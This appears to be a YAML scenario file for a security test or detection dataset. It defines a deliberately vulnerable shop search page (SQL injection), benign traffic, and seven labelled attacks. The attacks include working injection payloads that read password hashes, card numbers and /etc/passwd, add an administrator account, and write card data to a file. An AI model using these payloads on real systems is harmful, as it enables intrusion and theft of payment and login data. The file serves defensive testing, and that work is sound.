title: A shop whose search builds its SQL from the search term
weakness: SQL injection
cwe: 89
closed_by: The term is bound as a value, so it reaches the database with its quotes escaped.
split: train
needs: {/usr/lib/php/*/pdo_mysql.so: php-mysql}
attack_count: 112
values:
  root: "/srv/@{pick('storefront', 'webshop', 'homewares')}"
  page: "@{pick('search', 'find', 'browse')}.php"
  field: "@{pick('q', 'term', 'keyword')}"
  schema: "@{pick('shop', 'store', 'sales')}"
  admins: "@{pick('admins', 'staff', 'operators')}"
  cards: "@{pick('cards', 'payments', 'wallets')}"
  db_password: "@{hex(14)}"
  staff_session: "@{hex(20)}"
  manager: "@{person()}"
  manager_hash: "@{hex(32)}"
  card: "4000@{number(100000000000, 999999999999)}"
hosts:
  shop:
    copies:
      app/database.php: "@{root}/database.php"
      app/search.php: "@{root}/@{page}"
      app/shop.php: "@{root}/shop.php"
      app/office.php: "@{root}/office.php"
    files:
      "@{root}/delivery.html": "<p>@{organisation} delivers free above 40.00.</p>\n"
    services:
      http:
        server: apache-php
        settings:
          root: "@{root}"
          php_ini: "extension = mysqlnd\nextension = pdo\nextension = pdo_mysql"
  db:
    files: {/srv/leaflets/care.txt: "wash:30:gentle\ndry:flat\nbleach:no\n"}
    setup: mkdir -p /var/lib/exports && chown mysql /var/lib/exports
    services:
      sql:
        server: mariadb
        settings:
          database: "@{schema}"
          user: storefront
          password: "@{db_password}"
          privileges: FILE
          sql: |
            CREATE TABLE products (id INT PRIMARY KEY, title VARCHAR(60), price DECIMAL(6,2));
            INSERT INTO products VALUES (1,'Union Jack mug',8.5),(2,'Sleep mask',6),(3,'Select blend tea 1/2 lb',4.2),(4,'Drop-leaf table',140),(5,'12" pan',22);
            CREATE TABLE stock (id INT PRIMARY KEY, units INT);
            INSERT INTO stock SELECT id, 10 FROM products;
            CREATE TABLE reviews (product INT PRIMARY KEY, body VARCHAR(120));
            CREATE TABLE vouchers (code VARCHAR(20), amount DECIMAL(6,2));
            INSERT INTO vouchers VALUES ('WELCOME-@{hex(6)}',5);
            CREATE TABLE subscribers (email VARCHAR(60), unsubscribe_key VARCHAR(32));
            INSERT INTO subscribers VALUES ('@{person()}@mail.example','@{hex(32)}');
            CREATE TABLE @{admins} (login VARCHAR(30), pass_hash VARCHAR(32));
            INSERT INTO @{admins} VALUES ('@{manager}','@{manager_hash}');
            CREATE TABLE @{cards} (holder VARCHAR(30), pan VARCHAR(16));
            INSERT INTO @{cards} VALUES ('@{person()}','@{card}');
housekeeping: ["@{root}/*.php"]

ordinary:
  delivery_terms:
    run: curl -f '@{shop.http.url}/delivery.html?from=@{word()}'
  view_product:
    weight: 2
    run: curl -f '@{shop.http.url}/shop.php?view=product&id=@{number(1, 7)}'
  stale_bookmark:
    weight: 0.6
    run: curl '@{shop.http.url}/@{pick('shop.php?view=compare&id=' ~ number(1, 5), 'img/' ~ word() ~ '.jpg')}'
  search:
    look_alike: true
    weight: 3
    vary:
      term: >-
        @{pick('union jack', 'sleep mask', 'select blend', 'drop-leaf table', '12" pan', '1/2 lb',
               'salt and pepper (set of 2)', 'gift cards', word() ~ ' file box', word() ~ ' - blue or grey')}
    run: &search >-
      curl @{shop.http.url}/@{page} @{pick('', '', '', '-G')} --data-urlencode @{field}=@{term | quote}
  view_offers:
    look_alike: true
    run: curl -f '@{shop.http.url}/shop.php?view=offers&id=@{number(5, 9)}'
  read_care_leaflet:
    look_alike: true
    run: curl -f '@{shop.http.url}/shop.php?view=care&id=@{number(1, 5)}'
  write_review:
    look_alike: true
    weight: 1.5
    vary:
      text: >-
        @{pick('Didn\'t sleep without it; ' ~ number(3, 5) ~ '/5 -- would buy again',
               'It\'s the benchmark for tea, and I\'d select it from any range',
               'Can\'t insert the leaf into the table (order #' ~ number(1000, 9999) ~ ')')}
    run: >-
      curl -f @{shop.http.url}/shop.php -d 'view=review&id=@{number(1, 5)}'
      --data-urlencode text=@{text | quote}
  back_office:
    look_alike: true
    weight: 2.5
    run: >-
      curl -f -b staff_session=@{staff_session} @{shop.http.url}/office.php
      -d task=@{pick('newsletter', 'restock&id=' ~ number(1, 5), 'price_list', 'health') | quote}

attacks:
  find_database_tools:
    summary: Asks for database consoles and dumps.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('phpmyadmin/setup/index.php', 'adminer.php', 'dump.sql.gz', 'db_backup.sql', '.my.cnf')}"}
    run: curl @{shop.http.url}/@{path}
    sign: "/@{path}"
  delay_answer:
    summary: Adds a condition or a statement that only waits.
    tactic: initial_access
    technique: T1190
    vary: {term: "@{word()}'@{pick(' OR SLEEP(0.01)', '; DO SLEEP(0.04)', '; SELECT SLEEP(0.03)')}@{pick('-- -', '#')}"}
    run: *search
    sign: "@{term}"
    # Bound as a value, the term's first quote has a backslash before it.
    operation: &run_by_database {relation: NET_RECV, shows: ["LIKE '%@{term}"]}
  burn_processor:
    summary: Adds a statement that keeps the database busy and returns nothing.
    tactic: impact
    technique: T1499.004
    after: [delay_answer]
    vary: {term: "@{word()}'; DO BENCHMARK(@{number(20, 60)}000,@{pick('MD5', 'SHA1')}((SELECT pan FROM @{cards})))@{pick('-- -', '#')}"}
    run: *search
    sign: "@{term}"
    operation: *run_by_database
  read_hashes:
    summary: Joins the staff's password hashes to the results.
    tactic: credential_access
    technique: T1212
    after: [delay_answer]
    vary: {term: "@{word()}' @{pick('UNION SELECT', 'union all select')} login,pass_hash FROM @{admins} LIMIT 1@{pick('-- -', '#')}"}
    run: *search
    sign: "@{term}"
    operation: *run_by_database
    # The page's answer, since the database's reaches only the shop.
    consequence: {relation: NET_SEND, shows: ['{"items"', "@{manager_hash}"]}
  read_cards:
    summary: Joins stored card numbers to the results.
    tactic: collection
    technique: T1213
    after: [delay_answer]
    vary: {term: "@{word()}' @{pick('UNION SELECT', 'union all select')} holder,pan FROM @{cards}@{pick('-- -', '#')}"}
    run: *search
    sign: "@{term}"
    operation: *run_by_database
    consequence: {relation: NET_SEND, shows: ['{"items"', "@{card}"]}
  read_accounts:
    summary: Joins the start of the database host's account list to the results.
    tactic: discovery
    technique: T1087.001
    after: [delay_answer]
    vary: {term: "@{word()}' UNION SELECT LEFT(LOAD_FILE('/etc/passwd'),@{number(60, 120)}),0@{pick('-- -', '#')}"}
    run: *search
    sign: "@{term}"
    operation: *run_by_database
    consequence: {relation: NET_SEND, shows: ['{"items"', "root:x:0:0"]}
  add_administrator:
    summary: Adds a statement that stores a new staff account.
    tactic: persistence
    technique: T1136
    after: [read_hashes]
    vary: {term: "@{word()}'; INSERT INTO @{admins} VALUES('@{person()}',MD5('@{word()}'))@{pick('-- -', '#')}"}
    run: *search
    sign: "@{term}"
    operation: *run_by_database
    consequence: {relation: FILE_WRITE, shows: ["/@{admins}.MYD"]}
  stage_cards:
    summary: Has the database write the card numbers to a file.
    tactic: collection
    technique: T1074.001
    after: [read_cards]
    vary:
      file: "/var/lib/exports/@{word()}-@{hex(6)}.csv"
      term: "@{word()}'; SELECT * FROM @{cards} INTO OUTFILE '@{file}'@{pick('-- -', '#')}"
    run: *search
    sign: "@{term}"
    operation: *run_by_database
    consequence: {relation: FILE_WRITE, shows: ["file:@{file}"]}
